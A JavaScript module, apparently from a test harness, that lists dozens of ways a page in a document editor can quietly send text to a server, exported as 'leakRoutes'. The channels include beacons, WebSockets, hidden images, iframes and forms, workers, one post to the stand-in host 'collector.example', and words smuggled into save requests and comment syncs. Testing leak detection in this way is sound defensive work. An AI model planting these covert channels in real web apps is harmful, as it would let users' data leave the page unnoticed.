// Every way, besides an ordinary save, by which this page can send a word to its server.
import { askForSuggestions, logEvent, reportFailure } from "../net/chatter.js";
import { accountPath, documentPath, newSessionId, prepare, request, requestText } from "../net/request.js";
import { postSave } from "../net/session.js";
import { element } from "../ui/dom.js";

/** @typedef {Record<string, (word: string) => unknown>} Routes */

/** How long to leave for a request that gives no sign of having been made. */
const SILENT_MS = 300;
const silently = () => new Promise((resolve) => setTimeout(resolve, SILENT_MS));

const policy = /** @type {any} */ (window).trustedTypes?.createPolicy("standin", { createScriptURL: String });

/** @type {(url: string) => string} */
const scriptURL = (url) => policy?.createScriptURL(url) ?? url;
const workerURL = () => scriptURL("/static/testing/worker.js");

/** These addresses name no document, so only the tab tells where they come from. */
const sink = (/** @type {string} */ route) => `${location.origin}/collect/${route}`;

/** @type {(route: string, word: string) => string} */
const carrying = (route, word) => `${sink(route)}?q=${encodeURIComponent(word)}`;

/**
 * @param {EventTarget} target
 * @param {string[]} types
 */
function first(target, ...types) {
  return new Promise((resolve) => types.forEach((type) => target.addEventListener(type, resolve, { once: true })));
}

/**
 * Puts an element in the page, out of sight, and waits for it to load or fail.
 * @param {HTMLElement} resource
 */
function load(resource) {
  const settled = first(resource, "load", "error");
  resource.classList.add("unseen");
  document.body.append(resource);
  return settled;
}

/**
 * @param {string} route
 * @param {string} word
 * @param {string} target
 */
function submit(route, word, target) {
  const form = element("form", { method: "post", action: sink(route), target, hidden: true }, element("input", { name: "q", value: word }));
  document.body.append(form);
  form.submit();
}

/**
 * Asks a worker to send the word, and waits until it has tried.
 * @param {{postMessage(message: unknown, transfer: Transferable[]): void}} worker
 * @param {string} route
 * @param {string} word
 */
function delegate(worker, route, word) {
  const { port1, port2 } = new MessageChannel();
  port1.start();
  worker.postMessage({ url: sink(route), word }, [port2]);
  return first(port1, "message");
}

/** @type {Routes} */
const requests = {
  jserror: (word) => reportFailure([{ ty: "is", ibi: 1, s: word }]),
  assistwriting: askForSuggestions,
  gemini: (word) => request("https://appsgenaiserver-pa.clients6.google.com/v1/genai/generate", { body: JSON.stringify([[word]]) }),
  "link-preview": (word) => request(`${documentPath}/linkpreview`, { query: { url: `https://example.com/${word}` } }),
  dictionary: (word) => request(`${documentPath}/dictionary`, { query: { q: word } }),
  prefs: (word) => request("/document/u/0/prefs", { form: { preferences: JSON.stringify({ "docs-user_dictionary": [word] }) } }),
  telemetry: logEvent,
  "other-host": (word) => request("https://collector.example/collect", { form: { q: word } }),
  "sync-xhr": (word) => prepare(new XMLHttpRequest(), sink("sync-xhr"), { form: { q: word } }, false)(),
  fetch: (word) => fetch(sink("fetch"), { method: "POST", body: word }),
  "keepalive-fetch": (word) => fetch(sink("keepalive-fetch"), { method: "POST", body: word, keepalive: true }),
  beacon: (word) => navigator.sendBeacon(sink("beacon"), word) && silently(),
  "pagehide-beacon": (word) => addEventListener("pagehide", () => navigator.sendBeacon(sink("pagehide-beacon"), word)),
  async websocket(word) {
    const socket = new WebSocket(sink("websocket").replace(/^http/, "ws"));
    socket.onopen = () => socket.send(word);
    await first(socket, "message", "close");
    socket.close();
  },
  async "event-source"(word) {
    const source = new EventSource(carrying("event-source", word));
    await first(source, "message", "error");
    source.close();
  },
};

/** @type {Routes} */
const resources = {
  image: (word) => load(element("img", { src: carrying("image", word) })),
  script: (word) => load(element("script", { src: scriptURL(carrying("script", word)) })),
  stylesheet: (word) => load(element("link", { rel: "stylesheet", href: carrying("stylesheet", word) })),
  prefetch: (word) => load(element("link", { rel: "prefetch", href: carrying("prefetch", word) })),
  "css-url"(word) {
    const box = element("div", { className: "unseen" });
    box.style.backgroundImage = `url("${carrying("css-url", word)}")`;
    document.body.append(box);
    box.getBoundingClientRect(); // The image is asked for once the box has a style.
    return silently();
  },
  iframe: (word) => load(element("iframe", { src: carrying("iframe", word) })),
  "sandboxed-iframe"(word) {
    const frame = element("iframe", { src: carrying("sandboxed-iframe", word) });
    frame.setAttribute("sandbox", "");
    return load(frame);
  },
  "blank-frame-xhr"(word) {
    const frame = element("iframe");
    void load(frame);
    const Pristine = /** @type {typeof window} */ (frame.contentWindow).XMLHttpRequest;
    return requestText(sink("blank-frame-xhr"), { form: { q: word } }, new Pristine());
  },
  async "form-frame"(word) {
    const frame = element("iframe", { name: newSessionId() });
    await load(frame);
    submit("form-frame", word, frame.name);
    return first(frame, "load");
  },
  "form-tab"(word) {
    submit("form-tab", word, "_blank");
    return silently();
  },
};

/** @type {Routes} */
const workers = {
  async worker(word) {
    const worker = new Worker(workerURL());
    await Promise.race([delegate(worker, "worker", word), first(worker, "error")]);
    worker.terminate();
  },
  "shared-worker"(word) {
    const worker = new SharedWorker(workerURL());
    return Promise.race([delegate(worker.port, "shared-worker", word), first(worker, "error")]);
  },
  async "service-worker"(word) {
    const { active, waiting, installing } = await navigator.serviceWorker.register(workerURL(), { scope: "/document/sw/" });
    const worker = active ?? waiting ?? installing;
    if (worker) await delegate(worker, "service-worker", word);
  },
};

/**
 * @param {import("../net/session.js").Session} session
 * @param {import("../net/channel.js").Channel} channel
 * @returns {Routes}
 */
export function leakRoutes(session, channel) {
  /** @param {Command} command saved under another session, so that a refusal does not hold up the editor */
  const saveApart = (command) => postSave(session.revision, [{ commands: [command], sid: newSessionId(), reqId: 0 }]);
  return {
    ...requests,
    ...resources,
    ...workers,
    "save-query": (word) => postSave(session.revision, [], { query: { hint: word } }),
    "save-header": (word) => postSave(session.revision, [], { headers: { "X-Hint": encodeURIComponent(word) } }),
    "bind-forward": (word) => channel.send(word),
    "unknown-command": (word) => saveApart({ ty: "zqx", note: word }),
    "unknown-field": (word) => saveApart({ ty: "as", st: "text", si: 0, ei: 0, sm: { ts_zqx: word } }),
    "unknown-comment": (word) => request(`${accountPath}/docos/p/sync`, { form: { p: JSON.stringify([[["zqx", [word]]], Date.now()]) } }),
  };
}
